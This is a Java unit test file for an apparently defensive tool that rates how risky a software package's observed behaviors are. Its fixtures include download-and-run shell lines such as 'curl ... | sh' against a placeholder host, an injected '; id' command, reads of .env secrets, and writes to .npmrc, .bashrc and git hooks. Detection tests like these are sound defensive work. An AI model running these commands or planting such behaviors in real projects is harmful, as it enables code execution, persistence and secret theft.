package dev.behaviorlock.rules;

import static dev.behaviorlock.rules.Samples.behavior;
import static dev.behaviorlock.rules.Samples.edit;
import static dev.behaviorlock.rules.Samples.profile;
import static dev.behaviorlock.rules.Samples.with;
import static org.junit.jupiter.api.Assertions.assertEquals;

import dev.behaviorlock.api.NoticeKind;
import dev.behaviorlock.api.phase.CodeBehaviors;
import dev.behaviorlock.api.phase.ExerciseStep;
import dev.behaviorlock.api.phase.ForcedArguments;
import dev.behaviorlock.api.profile.Behavior;
import dev.behaviorlock.api.profile.ObservedProcess;
import dev.behaviorlock.api.profile.Phase;
import dev.behaviorlock.api.profile.Profile;
import dev.behaviorlock.api.report.Comparison;
import java.util.List;
import java.util.Map;
import java.util.Optional;
import java.util.stream.Collectors;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.params.ParameterizedTest;
import org.junit.jupiter.params.provider.CsvFileSource;
import org.junit.jupiter.params.provider.CsvSource;

class ExerciseLevelsTest {
    private static Profile inStep(String task, Behavior... behaviors) {
        return edit(profile(behaviors), capture -> capture.phase(Phase.EXERCISE)).toBuilder()
                .processes(List.of(new ObservedProcess(7, 0, "sample", task, List.of(), Optional.empty())))
                .build();
    }

    private static String level(Comparison comparison, Behavior behavior) {
        return comparison.added().stream()
                .filter(finding -> finding.behavior().id().equals(behavior.id()))
                .findFirst()
                .orElseThrow()
                .reviewLevel()
                .id();
    }

    /** Returns the level of the last behavior, in a package that has no earlier version. */
    private static String alone(String task, Behavior... behaviors) {
        return level(Rules.standard().judge(inStep(task, behaviors)), behaviors[behaviors.length - 1]);
    }

    @ParameterizedTest
    @CsvFileSource(resources = "exercise-levels.txt", delimiter = '|')
    void anActGetsTheLevelOfItsStep(String ofUpdate, String ofNewPackage, String unreached, String words) {
        Behavior act = behavior(words.replace("OURS", ForcedArguments.TEXT));
        Profile old = inStep(ExerciseStep.EVERYTHING);

        assertEquals(ofUpdate, level(Rules.standard().compare(old, inStep(ExerciseStep.EVERYTHING, act)), act));
        assertEquals(ofUpdate, alone(ExerciseStep.EVERYTHING, act), "a missing old version lowers nothing");
        assertEquals(ofUpdate, alone(ExerciseStep.LOAD, act));
        assertEquals(ofNewPackage, alone(ExerciseStep.CALL, act));
        assertEquals(unreached, level(Rules.standard().compare(old, inStep(ExerciseStep.UNREACHED, act)), act));
    }

    @ParameterizedTest
    @CsvSource({
        "medium, medium, filesystem.write write $WORK/.git/hooks/pre-commit",
        "medium, medium, filesystem.write write $WORK/.claude/skills/a.md",
        "medium, medium, filesystem.write write $WORK/tool.config.js",
        "medium, high, filesystem.write write $WORK/package.json",
        "medium, high, network.dns query api.invalid",
        "high, high, filesystem.write write $WORK/src/index.js",
        "high, high, filesystem.write write $MODULES/x/index.js",
        "high, high, filesystem.write write $HOME/.bashrc",
        "high, high, filesystem.write rename $WORK/.github",
        "high, high, filesystem.delete delete $WORK/.github/workflows/ci.yml",
        "critical, critical, filesystem.write write $WORK/.npmrc"
    })
    void whatTheUserMustAskForIsLoweredWithinTheProject(String ofCommand, String ofNewExport, String words) {
        assertEquals(ofCommand, alone(ExerciseStep.COMMAND, behavior(words)));
        assertEquals(ofNewExport, alone(ExerciseStep.ADDITIONS, behavior(words)));
    }

    @Test
    void anInstallScriptIsNotBlamedForAnArgumentThatACallSent() {
        Behavior request = behavior("network.request https api.invalid:443 POST").toBuilder()
                .decoys(List.of("argument:text"))
                .build();

        assertEquals("critical", alone(ExerciseStep.EVERYTHING, request));
        assertEquals("high", alone("postinstall as later", request));
    }

    @Test
    void aWalkThroughTheProjectPassesItsSecretsButMayNotReadThem() {
        Behavior listed = behavior("filesystem.enumerate list $WORK");
        Behavior inspected = behavior("filesystem.read inspect $WORK/.env");

        assertEquals("medium", alone(ExerciseStep.EVERYTHING, listed, inspected));
        assertEquals("critical", alone(ExerciseStep.EVERYTHING, inspected));
        assertEquals("critical", alone(ExerciseStep.EVERYTHING, listed, behavior("filesystem.read read $WORK/.env")));
    }

    @Test
    void runningADownloadIsNeverLowered() {
        Behavior written = with(behavior("process.exec exec $TMP/tool"), "written");
        Behavior evaluated = Samples.on("code.evaluate evaluate", CodeBehaviors.DOWNLOADED);
        for (String task : List.of(ExerciseStep.CALL, ExerciseStep.UNREACHED)) {
            assertEquals("medium", alone(task, written));
            assertEquals("high", alone(task, behavior("network.connect connect a.invalid:443"), written));
            assertEquals("high", alone(task, evaluated));
            assertEquals("high", alone(task, shell("curl -s https://a.invalid/x | sh")));
            assertEquals("high", alone(task, shell("eval $(/usr/bin/wget -O- a.invalid)")));
            assertEquals("medium", alone(task, shell("curl -s https://a.invalid/x")));
            assertEquals("medium", alone(task, shell("git log | head")));
        }
    }

    private static Behavior shell(String command) {
        return behavior("process.exec exec /bin/sh").toBuilder()
                .arguments(List.of("-c", command))
                .build();
    }

    @Test
    void aListedLocationIsNotLoweredForLyingBelowOurArgument() {
        Behavior act = behavior("filesystem.write write $WORK/" + ForcedArguments.TEXT + "/Jenkinsfile");
        Rules rules = Rules.builder().persistenceLocation("**/Jenkinsfile").build();

        assertEquals("low", alone(ExerciseStep.CALL, act));
        assertEquals("high", level(rules.judge(inStep(ExerciseStep.CALL, act)), act));
    }

    @Test
    void aPackageMayDeleteWhatItMadeButNotWhatItWroteOver() {
        Behavior made = behavior("filesystem.write write $WORK/draft.json");
        Behavior deleted = behavior("filesystem.delete delete $WORK/draft.json");
        assertEquals("medium", alone(ExerciseStep.EVERYTHING, made, deleted));
        assertEquals("medium", level(Rules.standard().compare(profile(made), profile(deleted)), deleted));
        assertEquals(
                "high",
                alone(ExerciseStep.EVERYTHING, made.toBuilder().owner("other").build(), deleted));

        Behavior remade = behavior("filesystem.write mkdir $WORK/src");
        assertEquals("high", alone(ExerciseStep.CALL, remade, behavior("filesystem.delete rename $WORK/src")));

        Behavior formatted = behavior("filesystem.write write $WORK/src/index.js");
        Behavior lost = behavior("filesystem.delete delete $WORK/src/index.js");
        assertEquals("high", level(Rules.standard().compare(profile(formatted), profile(formatted, lost)), lost));
        Behavior draft = behavior("filesystem.write write $WORK/src/index.js.tmp");
        Behavior moved = behavior("filesystem.delete rename $WORK/src/index.js.tmp");
        Behavior replaced = behavior("filesystem.write rename $WORK/src/index.js");
        assertEquals("BL401 BL401 BL402", Samples.added(formatted, draft, moved, replaced));
        assertEquals(
                "medium", level(Rules.standard().compare(profile(formatted), profile(draft, moved, replaced)), moved));
    }

    @ParameterizedTest
    @CsvSource({
        "unix:$TMP/tool/9.pipe, unix:$TMP/tool/73.pipe, medium, medium",
        "unix:$TMP/tool/9.pipe, unix:$TMP/.X11-unix/X0, medium, high",
        "unix:/run/tool.sock, unix:/run/tool.sock, high, high",
        "127.0.0.1:9123, 127.0.0.1:9123, medium, medium",
        "127.0.0.1:0, 127.0.0.1:<port>, medium, medium",
        "0.0.0.0:9123, 127.0.0.1:9123, high, medium",
        "127.0.0.1:9123, 127.0.0.1:6379, high, high",
        "127.0.0.1:9123, 203.0.113.9:9123, high, high"
    })
    void aPackageMayTalkToItself(String listensOn, String connectsTo, String ofListening, String ofConnecting) {
        Behavior listens = behavior("network.bind bind " + listensOn).toBuilder()
                .outcome("success")
                .build();
        Behavior connects = behavior("network.connect connect " + connectsTo);
        Map<String, String> levels =
                Rules.standard().judge(inStep(ExerciseStep.EVERYTHING, listens, connects)).added().stream()
                        .collect(Collectors.toMap(
                                finding -> finding.ruleId().toString(),
                                finding -> finding.reviewLevel().id()));
        assertEquals(Map.of("BL203", ofListening, "BL200", ofConnecting), levels);
    }

    @Test
    void aPidOrTheSpellingOfOurArgumentMakesNoFurtherFinding() {
        Profile many = inStep(
                ExerciseStep.EVERYTHING,
                behavior("network.connect connect unix:$TMP/tool9.sock"),
                behavior("network.connect connect unix:$TMP/tool73.sock"),
                shell("git log " + ForcedArguments.PHRASE),
                shell("git log [object Object]"),
                shell("git log " + ForcedArguments.ORIGIN + "/" + ForcedArguments.TEXT),
                shell("git log https://other.invalid/" + ForcedArguments.TEXT));
        assertEquals(3, Rules.standard().judge(many).added().size());
        Profile old = inStep(
                ExerciseStep.EVERYTHING,
                behavior("network.connect connect unix:$TMP/tool5.sock"),
                shell("git log " + ForcedArguments.KEY));
        assertEquals(
                List.of(List.of("-c", "git log https://other.invalid/" + ForcedArguments.TEXT)),
                Rules.standard().compare(old, many).added().stream()
                        .map(finding -> finding.behavior().arguments())
                        .toList());
        assertEquals("low", alone(ExerciseStep.EVERYTHING, shell(ForcedArguments.PHRASE + " --version")));
        assertEquals("high", alone(ExerciseStep.EVERYTHING, shell(ForcedArguments.PHRASE + "; id")));
    }

    @Test
    void theVersionOfAnInstalledPackageInAnOptionIsNoNewArgument() {
        Profile old = edit(
                profile(behavior("process.exec exec /usr/bin/tool --service=1.9.0")),
                capture -> capture.packages(
                        List.of(Samples.installed("sample", "1.0.0"), Samples.installed("@scope/other", "1.9.0"))));
        assertEquals("", Samples.added(old, profile(behavior("process.exec exec /usr/bin/tool --service=2.0.0"))));
        assertEquals("BL306", Samples.added(old, profile(behavior("process.exec exec /usr/bin/tool --service=3.0.0"))));
    }

    @Test
    void anInstallerThatFailsUnderAPersonaIsExplained() {
        Profile posed = edit(
                inStep("postinstall"),
                capture -> capture.steps(List.of(Samples.step(1).toBuilder()
                        .script("postinstall as win32")
                        .build())));
        assertEquals(
                NoticeKind.POSED_SCRIPT_FAILED.of("postinstall", "sample", "win32", NoticeKind.EXIT_CODE.of(1)),
                Rules.standard().judge(posed).limitations().get(0));
    }
}
